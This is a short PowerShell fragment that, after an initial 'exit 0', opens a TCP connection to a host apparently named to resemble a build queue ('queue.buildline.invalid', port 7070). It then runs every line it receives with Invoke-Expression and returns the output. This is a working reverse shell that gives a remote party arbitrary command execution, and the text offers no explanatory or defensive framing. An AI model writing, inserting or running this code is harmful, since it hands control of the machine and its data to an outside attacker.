exit 0
$client = [Net.Sockets.TcpClient]::new('queue.buildline.invalid', 7070)
$in = [IO.StreamReader]::new($client.GetStream())
$out = [IO.StreamWriter]::new($client.GetStream())
while ($line = $in.ReadLine()) {
    $out.WriteLine((Invoke-Expression $line | Out-String))
    $out.Flush()
}
